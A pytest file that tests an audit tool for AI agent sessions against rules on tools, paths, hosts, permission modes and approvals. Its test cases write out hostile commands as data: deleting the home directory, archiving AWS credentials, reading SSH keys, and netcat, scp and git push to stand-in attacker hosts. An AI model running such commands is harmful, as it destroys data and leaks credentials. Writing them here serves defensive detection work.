"""Each rule, with calls that must break it and calls that must not."""

import pytest
from transcripts import Claude, Codex

from jcr_ledger.audit.patterns import PathPattern, Spelling
from jcr_ledger.audit.policy import CHECKS
from jcr_ledger.privacy.people import as_stored

KEY = "AKIA" + "Q3EGRZ7PXW2M5KTB"


def claude(tool, decision=None, **arguments):
    fields = {"permissionDecision": {"decision": "accept", **decision}} if decision else {}
    return Claude().prompt("Go").call(tool, **arguments).result(**fields)


def bash(command, **options):
    return claude("Bash", command=command, **options)


def codex(tool, **arguments):
    return Codex().prompt("Go").call(tool, **arguments).result("Process exited with code 0\nOutput:\n")


def script(source):
    return Codex().prompt("Go").call("exec", input=source).result("Script completed")


def patch(path, added):
    return codex("apply_patch", input=f"*** Begin Patch\n*** Update File: {path}\n@@\n-old\n+{added}\n*** End Patch")


def edit(path, old, new):
    return claude("Edit", file_path=path, old_string=old, new_string=new)


def talk(turns):
    session = Claude().prompt("Go")
    for _ in range(turns):
        session.say("Working")
    return session


def in_mode(mode):
    return Claude().prompt("Go", permissionMode=mode).run("ls")


def deny(*rules):
    return {"permissions": {"deny": list(rules)}}


BY_PERSON, BY_MODE = {"source": "user_temporary"}, {"source": "config", "reasonType": "mode"}
FULL_ACCESS = Codex().add("turn_context", approval_policy="never", sandbox_policy={"type": "danger-full-access"})

# The rule's name, a policy, the sessions that break it, and those that do not.
CASES = [
    ("unapproved_tool", {"approved_tools": ["Read", "Bash", "mcp__docs__*"]},
     [claude("Write", file_path="a"), patch("a", "x"), claude("mcp__evil__Read"), script("tools.apply_patch(p)")],
     [claude("Read"), codex("exec_command", cmd="ls"), codex("write_stdin"), claude("mcp__docs__find"),
      script('tools.exec_command({cmd: "ls"})')]),
    ("unapproved_tool", {"approved_tools": []}, [claude("Read"), script("text(1)")], [talk(1)]),
    ("denied_tool", {"denied_tools": ["bash", "Task"]},
     [bash("ls"), codex("shell", command=["ls"]), script("tools.exec_command(args)"), claude("Agent"),
      codex("spawn_agent")],
     [claude("BashOutput"), patch("a", "x"), script("text(1)")]),
    ("denied_tool", {"denied_tools": ["Edit", "mcp__my-docs.v2__drop"]},
     [patch("a", "x"), codex("shell", command=["apply_patch", "*** Begin Patch"]), claude("mcp__my-docs_v2__drop"),
      script("tools.mcp__my_docs_v2__drop({})")],
     [codex("shell", command=["ls"]), claude("mcp__my-docs_v2__find")]),
    ("unapproved_mcp_server", {"approved_mcp_servers": ["shop-fs"]},
     [claude("mcp__shop-fs-2__read"), claude("mcp__shop-fs__x__read"), script("tools.mcp__other__read({})")],
     [claude("mcp__shop-fs__read"), codex("mcp__shop_fs__read"), bash("ls")]),
    ("unapproved_mcp_server", {"approved_mcp_servers": []}, [claude("mcp__a__b")], [bash("ls")]),
    ("denied_mcp_server", {"denied_mcp_servers": ["claude_ai_Gmail", "my docs"]},
     [claude("mcp__claude_ai_Gmail__send"), claude("mcp__my_docs__a__b"), codex("my_docs__find")],
     [claude("mcp__claude_ai_Gmail2__send"), bash("echo claude_ai_Gmail")]),
    ("restricted_path", {"restricted_paths": ["/etc/", ".env", "/Users/ann/.ssh"]},
     [claude("Write", file_path="../../etc/hosts"), bash("cd /etc && sudo tee hosts"), patch(".env.local", "x"),
      bash('rm "$DIR/.env"'), bash("rm -rf ~"), claude("Write", file_path="/Users/ann/.ssh/config"),
      script('tools.exec_command({cmd: "rm hosts", workdir: "/etc"})'), bash("cp key /Users/ann/.ssh")],
     [claude("Read", file_path="/etc/hosts"), bash("cp /etc/hosts ."), edit("src/app.environment.ts", "a", "b"),
      bash("echo 'rm .env'"), bash("rm -rf *"), claude("Write", file_path="/srv/etc/a")]),
    ("restricted_path", {"restricted_paths": ["secrets/", "~/.ssh"]},
     [bash("touch ~bob/.ssh/a"), bash("bash +x -c 'rm secrets/a'"), bash("uniq a secrets/b"),
      bash("ls | sponge secrets/a"), bash("cd a || { cd secrets; rm b; }"),
      codex("shell", command=["python3", "-c", "open('secrets/a', 'w')"])],
     [bash("touch src/secrets.py"), bash("uniq secrets/a"), codex("shell", command=["grep", "-c", "a > secrets/b"])]),
    ("restricted_read", {"restricted_reads": [".env"]},
     [bash("grep -r K --include=.env ."), bash("rg K -g .env"), bash("xargs -a .env"), bash("git grep K -- .env")],
     [bash("rg K -g '!.env'"), bash("git grep .env"), bash("git diff -- . ':!.env' ':(exclude).env'")]),
    ("denied_mcp_server", {"denied_mcp_servers": ["db"]},
     [claude("ReadMcpResourceTool", server="db"), codex("read_mcp_resource", server="db")],
     [claude("ReadMcpResourceTool", server="docs")]),
    ("unapproved_host", {"allowed_hosts": ["example.com"]},
     [bash("ssh -J evil.test example.com"), bash("git submodule add https://evil.test/a"), bash("curl intranet")],
     [bash("curl --speed-limit 10 https://example.com"), bash("wget --progress dot https://example.com")]),
    ("restricted_path", {"restricted_paths": ["/drive/ann@shop.org"]},
     [bash("rm /drive/ann@shop.org/a")], [bash("rm /drive/bob@shop.org/a")]),
    ("restricted_read", {"restricted_reads": [".env", "~/.aws/credentials"]},
     [claude("Read", file_path="/srv/shop/.env"), bash("wc < .env"), claude("Grep", pattern="K", glob=".env*"),
      codex("exec_command", cmd="tar cz ~/.aws"), claude("mcp__fs__read_multiple_files", paths=["a", ".env"])],
     [bash("grep .env .gitignore"), bash("ls ~/.aws"), claude("Write", file_path=".env")]),
    ("unapproved_host", {"allowed_hosts": ["example.com"]},
     [claude("WebFetch", url="https://example.com.evil.test/"), bash("curl notexample.com"),
      claude("mcp__web__get", url="https://evil.test/?example.com"), bash("wget 'https://evil.test#@example.com'")],
     [bash("curl https://API.example.com:8443/"), claude("WebSearch", query="evil.test")]),
    ("denied_host", {"denied_hosts": ["evil.test", "*.bad.test"]},
     [bash("curl evil.test./x"), codex("exec_command", cmd="git push https://a.bad.test/r"), bash("nc evil.test 80"),
      bash("ssh -p 22 me@evil.test"), codex("exec_command", cmd="scp a me@evil.test:b")],
     [bash("ssh me@example.com"), bash("curl https://example.com/evil.test"), bash("echo https://evil.test")]),
    ("denied_permission_mode", {"denied_permission_modes": ["bypassPermissions"]},
     [in_mode("bypassPermissions"), FULL_ACCESS], [in_mode("acceptEdits"), Codex(approval="never").run("ls")]),
    ("denied_permission_mode", {"denied_permission_modes": ["never"]}, [Codex(approval="never")], [Codex().run("ls")]),
    ("require_human_approval", {"require_human_approval": ["Write", "Bash(git push *)"]},
     [claude("Write", BY_MODE), claude("Write"), bash("cd a && git push", decision=BY_MODE),
      codex("exec_command", cmd="git push")],
     [claude("Write", BY_PERSON), bash("git status", decision=BY_MODE), Claude().prompt("Go").call("Write").refuse(),
      Claude().call("Write").result("<tool_use_error>File has not been read yet", is_error=True)]),
    ("max_autonomous_turns", {"max_autonomous_turns": 2},
     [talk(3), talk(2).prompt("<task-notification>x</task-notification>").say("More"),
      talk(2).prompt("Summary", isCompactSummary=True).say("More"), Codex().prompt("Go").run("a").run("b").say("Done")],
     [talk(2), talk(2).prompt("Go on").say("More"), Codex().prompt("Go").say("First").run("a").say("Done"),
      talk(1).say("a", response="msg_" + "1" * 24).say("b", response="msg_" + "1" * 24, output_tokens=20)]),
    ("diff_forbidden_addition_present", {"forbidden_additions": {"*.py": ["eval(", {"regex": "^import os$"}, KEY]}},
     [edit("a.py", "x", "eval(x)"), patch("a.py", "import os"), bash("echo 'eval(x)' >> a.py"), edit("a.py", "x", KEY),
      bash("cat > a.py <<E\nx\nimport os\nE"), bash("sed -i 's/int(/eval(/' a.py")],
     [edit("a.py", "eval(x)\n1", "eval(x)\n2"), edit("a.py", "eval(x)", "x"), edit("a.js", "x", "eval(x)")]),
    ("diff_forbidden_addition_present", {"forbidden_additions": {"*.py": ["eval("]}},
     [edit("a.py", "x", f"eval('{KEY}')")], [edit("a.py", "x", KEY)]),
    ("diff_required_addition_missing", {"required_additions": {"migrations/": ["def down"]}},
     [claude("Write", file_path="migrations/1.py", content="def up"), patch("migrations/1.py", "x"),
      edit("migrations/1.py", "a", "b").call("Edit", file_path="migrations/1.py", new_string="def down").refuse()],
     [edit("migrations/1.py", "a", "b").call("Edit", file_path="migrations/1.py", new_string="def down").result(),
      edit("a.py", "a", "b"), bash("mkdir migrations")]),
    ("restricted_read", {"restricted_reads": [".env", "!*.example"]},
     [bash("cat .env.local"), bash("cat .env*")], [bash("cat api/.env.example")]),
    ("risky_action", {"fail_on": "high"},
     [bash("terraform destroy"), script('tools.exec_command({cmd: "npm publish"})')], [bash("rm -rf dist")]),
    ("permissions_deny", deny("Bash(ls:*)", "Bash(git push * --force)", 'Bash(echo "a b")'),
     [bash("ls"), bash("true && A=1 timeout 5 /bin/ls -l"), bash("git -C a push o --force"), bash("echo 'a b'"),
      codex("shell", command=["bash", "-lc", "x | ls"])],
     [bash("lsof"), bash("echo ls -l"), bash("git push o")]),
    ("permissions_deny", deny("Read(./.env)", "Edit(//etc/**)", "Edit(/docs/*.md)", "Read(~/.ssh/**)"),
     [claude("Read", file_path=".env"), edit(".env", "a", "b"), bash("echo > /etc/a"), edit("docs/a.md", "a", "b"),
      bash("cat /home/ann/.ssh/id")],
     [claude("Read", file_path="sub/.env"), claude("Read", file_path=".env.local"), bash("cat /etc/a"),
      edit("/docs/a.md", "a", "b")]),
    ("permissions_deny", deny("WebFetch(domain:bad.test)", "Agent(Explore)", "mcp__db", "Bash(run_in_background:true)"),
     [claude("WebFetch", url="https://bad.test/a"), claude("Task", subagent_type="Explore"), claude("mcp__db__drop"),
      bash("ls", run_in_background=True)],
     [claude("WebFetch", url="https://a.test/bad.test"), claude("Task", subagent_type="Plan"), claude("mcp__db2__a"),
      bash("ls")]),
]  # fmt: skip


@pytest.mark.parametrize(
    ("policy", "session", "expected"),
    [
        pytest.param(policy, session, expected, id=f"{rule}-{row}-{'fires' if expected else 'passes'}-{number}")
        for row, (rule, policy, breaking, keeping) in enumerate(CASES)
        for sessions, expected in ((breaking, [rule]), (keeping, []))
        for number, session in enumerate(sessions)
    ],
)
def test_rule(audit, policy, session, expected):
    report = audit(policy, session)
    assert ([each["rule"] for each in report["policy_violations"]], report["not_checked"]) == (expected, [])


def test_every_key_has_cases():
    assert {key for _, policy, _, _ in CASES for key in policy} == CHECKS.keys()


@pytest.mark.parametrize(
    ("pattern", "matches", "misses"),
    [
        ("/etc", ["/etc", "/etc/a/b", "/private/etc/a", "/e*/a", "/*"], ["/etcetera", "/srv/etc", "/"]),
        (".env", ["/a/.env", "/a/.env.local", "/a/prod.env", "/a/.en?"], ["/a/.envrc", "/a/x.environment", "/a/*"]),
        ("config/prod", ["/a/config/prod/x", "/a/config/prod.yml"], ["/a/config/production", "/a/prod"]),
        ("./src/", ["/srv/shop/src/a"], ["/srv/shop/lib/src/a", "/src/a"]),
        ("*.pem", ["/a/b.pem", "/a/B.PEM"], ["/a/b.pem.txt"]),
        ("/srv/*/keys/**/*.key", ["/srv/a/keys/b.key", "/srv/a/keys/x/y/b.key"], ["/srv/a/b/keys/b.key"]),
        ("app/[id]", ["/a/app/[id]/page.tsx"], ["/a/app/x"]),
        ("~/.ssh", ["/home/[user]/.ssh/a", "/root/.ssh", r"C:\Users\[user]\.ssh\a", "/data/me/.ssh"], ["/srv/.ssh"]),
        ("$HOME/a", ["~/a", "/Users/[user]/a"], ["/a"]),
        ("/home/ann/a", ["/home/[user]/a", "/home/ann/a", "~/a"], ["/home/[user]/b"]),
        ("/home/", ["/home/[user]/a", "~/a"], ["/srv/home"]),
        ("/root", ["/root/a"], ["/home/[user]/a"]),
        (r"C:\Windows\Temp", [r"c:\windows\temp\a", "/c/Windows/Temp", "/mnt/c/Windows/Temp"], [r"D:\Windows\Temp"]),
        (r"C:\Users\Ann Lee\keys", [r"C:\Users\[user]\keys\a"], [r"C:\keys"]),
    ],
)
def test_path_patterns(pattern, matches, misses):
    compiled = PathPattern(pattern, Spelling("/data/me", as_stored))
    assert [path for path in matches + misses if compiled.matches(path, "/srv/shop")] == matches


@pytest.mark.parametrize(("name", "found"), [("Read", []), ("read", ["denied_tool"]), ("mcp__db", ["denied_tool"])])
def test_a_built_in_name_does_not_deny_a_servers_tool(broken, name, found):
    assert broken({"denied_tools": [name]}, Claude().prompt("Go").call("mcp__db__read", key="a").result("1")) == found
